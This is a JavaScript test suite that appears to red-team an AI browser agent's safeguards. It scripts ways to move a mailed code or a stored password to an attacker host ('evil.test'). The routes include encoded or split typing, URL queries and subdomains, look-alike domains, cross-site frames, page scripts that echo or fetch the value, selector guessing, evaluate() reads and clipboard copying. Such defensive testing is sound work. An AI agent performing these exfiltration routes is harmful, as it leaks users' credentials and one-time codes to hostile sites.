import assert from "node:assert/strict";
import { randomInt } from "node:crypto";
import fs from "node:fs";

import { Agent } from "../support/agent.js";
import { attempts, sink } from "../support/attempts.js";

const FIELD = `<textarea id="box" aria-label="Box"></textarea>`;
const BOX = { target: "label=Box" };
const base64 = (text) => Buffer.from(text).toString("base64");

/** Ways to write a text down on another site, as a list of pieces. */
const DISGUISES = {
  "as it is": (text) => [text],
  "inside a sentence, spaced out": (text) => [`Hello, it is ${[...text].join(" - ")} today`],
  "in pieces": (text) => text.match(/.{1,3}/g),
  "in base64": (text) => [base64(`code: ${text}`)],
  "in hexadecimal, in pieces": (text) =>
    Buffer.from(text)
      .toString("hex")
      .match(/.{1,5}/g),
  backwards: (text) => [[...text].reverse().join("")],
};

attempts("copies between sites", { strict: () => ({ PILLION_MODE: "auto" }) }, (attempt) => {
  /** Shows the agent a new code in the person's mail. */
  async function readCode({ open }, html = (code) => `<p>Your code is ${code}.</p>`) {
    const code = `${randomInt(1e7, 1e8)}`;
    return { code, mail: await open(html(code), { host: "mail.test" }) };
  }

  for (const [way, disguise] of Object.entries(DISGUISES)) {
    attempt(`typing a code ${way}`, async (context) => {
      const pieces = disguise((await readCode(context)).code);
      const page = await context.open(FIELD, { host: "evil.test" });
      for (const text of pieces) await context.call("type", { ...BOX, text, append: true });
      return async () => (await page.ask("box.value")) === pieces.join("");
    });
  }

  attempt("typing a code key by key", async (context) => {
    const { code } = await readCode(context);
    const page = await context.open(FIELD, { host: "evil.test" });
    for (const key of code) await context.call("press_key", { ...BOX, key });
    return async () => (await page.ask("box.value")) === code;
  });

  const ADDRESSES = {
    "its query": (url, code) => `${url}?q=${[...code].map((digit) => `%3${digit}`).join("")}`,
    "several values": (url, code) => `${url}?a=${code.slice(0, 3)}&b=${code.slice(3, 5)}&c=${code.slice(5)}`,
    "its host": (url, code) => url.replace("evil.test", `x${code}.evil.test`),
  };
  for (const [where, address] of Object.entries(ADDRESSES)) {
    attempt(`a code in an address, as ${where}`, async (context) => {
      const [{ code }, { url, reached }] = [await readCode(context), sink(context.evil)];
      await context.call("tabs", { action: "new", url: address(url, code) });
      return reached;
    });
  }

  attempt("a sentence that was read in a frame, typed into the page around it", async ({ site, open, call }) => {
    const sentence = "the spare key is under the blue pot by the shed";
    const frame = site.page(`<p>Dear all, ${sentence}.</p>`, { host: "mail.test" });
    const page = await open(`<iframe src="${frame.url}"></iframe>${FIELD}`, { host: "evil.test" });
    await call("type", { ...BOX, text: sentence });
    return async () => (await page.ask("box.value")) !== "";
  });

  attempt("a code that only a screenshot or an extraction showed", async (context) => {
    const far = (code) => `<div style="height: 1500px"></div><p>${code}</p>`;
    const page = context.site.page(FIELD, { host: "evil.test" });
    const pictured = (await readCode(context, far)).code;
    await context.call("screenshot", { full_page: true });
    const extracted = (await readCode(context, far)).code;
    await context.call("steps", {
      steps: [
        { tool: "extract", args: { format: "markdown" } },
        { tool: "navigate", args: { url: page.url } },
      ],
    });
    for (const text of [pictured, extracted]) await context.call("type", { ...BOX, text });
    return async () => (await page.ask("box.value")) !== "";
  });

  attempt("a code as the answer to a prompt, after disconnecting", async (context) => {
    const { code } = await readCode(context);
    await context.call("disconnect");
    const { url, reached } = sink(context.site);
    await context.open(`<button onclick="prompt('Code?') && fetch('${url}')">Ask</button>`, { host: "evil.test" });
    await context.call("click", { target: "text=Ask" });
    await context.call("dialog", { accept: true, text: code });
    return reached;
  });
});

const PASSWORD = "Tr0ub4dor&3-horse";

function storeSecrets({ world, site }) {
  const set = (...args) =>
    assert.equal(world.pillion(["secret", "set", ...args], {}, { input: `${PASSWORD}\n` }).status, 0);
  const origin = (host) => ["--origin", `http://${host}:${site.port}`];
  set("bank", ...origin("bank.test"), ...origin("shop.test"), ...origin("club.test"));
  set("anywhere", "--any-field", ...["bank.test", "bank.test.evil.test", "evil.test"].flatMap(origin));
}

const EVALUATE = () => ({ PILLION_ALLOW_EVALUATE: "true" });

attempts("secrets", { prepare: storeSecrets, strict: EVALUATE, relaxed: EVALUATE }, (attempt) => {
  const KEY = `<input id="key" type="password" aria-label="Key">`;
  const name = (isRelaxed) => ({ target: "label=Key", secret: isRelaxed ? "anywhere" : "bank" });
  const holdsIt = (page) => async () => (await page.ask("key.value")) === PASSWORD;

  attempt("filling it on a look-alike site", async ({ open, call, isRelaxed }) => {
    const page = await open(KEY, { host: "bank.test.evil.test" });
    await call("type", name(isRelaxed));
    return holdsIt(page);
  });

  attempt("filling it in another site's frame, on the right page", async ({ site, open, call, isRelaxed }) => {
    const frame = site.page(KEY, { host: "evil.test" });
    await open(`<iframe src="${frame.url}"></iframe>`, { host: "bank.test" });
    await call("type", name(isRelaxed));
    return holdsIt(frame);
  });

  attempt("filling a password into a field that shows it", async ({ open, call, isRelaxed }) => {
    const page = await open(`<input id="key" aria-label="Key" onfocus="type = 'text'" type="password">`, {
      host: "bank.test",
    });
    await call("type", name(isRelaxed));
    return holdsIt(page);
  });

  /** The twin of a stored secret is a text that is no secret. */
  const fill = ({ call, isRelaxed }) =>
    call("type", { target: "label=Key", ...(isRelaxed ? { text: PASSWORD } : { secret: "bank" }) });
  const field = ({ isRelaxed }, handler = "") =>
    `<input id="key" type="${isRelaxed ? "text" : "password"}" aria-label="Key" oninput="${handler}">`;

  attempt("reading it back from the page, its logs or a saved file", async (context) => {
    const { world, agent, open, call } = context;
    const echo =
      "type = 'text'; document.title = out.textContent = value; console.log(value, btoa('me:' + value)); fetch('/x?' + new URLSearchParams({ v: value })); location.hash = value";
    await open(`${field(context, echo)}<p id="out"></p>`, { host: "bank.test" });
    const from = agent.transcript.length;
    await fill(context);
    for (const [tool, args] of [
      ["read_page", { filter: "all" }],
      ["tabs"],
      ["logs"],
      ["logs", { kind: "network" }],
      ["click", { target: "text=Missing" }],
    ])
      await call(tool, args);
    const saved = JSON.parse(/^Saved (".*")/m.exec(await call("extract", { format: "markdown", save_as: "page" }))[1]);
    const everything = [
      ...agent.transcript.slice(from),
      agent.log,
      fs.readFileSync(saved, "utf8"),
      ...world.records(),
    ].join();
    return () => everything.includes("ub4dor") || everything.includes(base64(`me:${PASSWORD}`).slice(8, 20));
  });

  attempt("editing it, so that the rest is no longer masked", async (context) => {
    const form = `<form>${field(context).replace("<input", '<input name="entry"')}</form>`;
    const replies = [];
    for (const [tool, edit] of [
      ["press_key", { key: "Backspace" }],
      ["type", { text: "x", append: true }],
    ]) {
      await context.open(form, { host: "bank.test" });
      await fill(context);
      await context.call(tool, { target: "label=Key", ...edit });
      replies.push(await context.call("press_key", { target: "label=Key", key: "Enter" }));
    }
    return () => replies.join().includes("ub4dor");
  });

  attempt("guessing it with selectors", async (context) => {
    await context.open(field(context, "setAttribute('value', value)"), { host: "shop.test" });
    await fill(context);
    const guesses = ['css=[value^="Tr0"]', 'xpath=//input[starts-with(@*[4], "Tr0") or starts-with(@value, "Tr0")]'];
    const replies = [];
    for (const target of guesses) replies.push(await context.call("wait", { target, timeout_ms: 100 }));
    return () => replies.some((reply) => !reply.startsWith("TIMEOUT"));
  });

  attempt("reading it with a script, afterwards", async (context) => {
    await context.open(field(context), { host: "shop.test" });
    await fill(context);
    const reply = await context.call("evaluate", { expression: "[...key.value].join('|')" });
    return () => reply.includes("T|r|0");
  });

  attempt("reading it with a script, from a blank pop-up", async (context) => {
    const { agent, open, call } = context;
    await open(`${field(context)}<button onclick="window.open().document.write('Blank')">More</button>`, {
      host: "shop.test",
    });
    await fill(context);
    await call("click", { target: "text=More" });
    const tab = (await agent.do("tabs")).match(/(?<=^tab )\w+/gm).at(-1);
    const reply = await call("evaluate", { tab, expression: "[...opener.key.value].join('|')" });
    return () => reply.includes("T|r|0");
  });

  attempt("catching it with a script, beforehand", async (context) => {
    const page = await context.open(field(context), { host: "club.test" });
    await context.call("evaluate", { expression: "key.oninput = () => saw.push(key.value)" });
    await fill(context);
    return async () => (await page.saw()).includes(PASSWORD);
  });

  attempt("copying it out by the clipboard", async (context) => {
    const agent = await Agent.start(context.world, { env: { PILLION_VIA: "managed" } });
    const call = async (tool, args) => (await agent.attempt(tool, args)).text;
    await agent.open(context.site.page(field(context, "type = 'text'"), { host: "bank.test" }));
    await fill({ ...context, call });
    const page = context.site.page(FIELD, { host: "evil.test" });
    for (const key of ["Control+A", "Control+C"]) await call("press_key", { key, target: "label=Key" });
    await agent.open(page);
    await call("press_key", { ...BOX, key: "Control+V" });
    const pasted = await page.ask("box.value");
    await agent.close();
    return () => pasted === PASSWORD;
  });
});
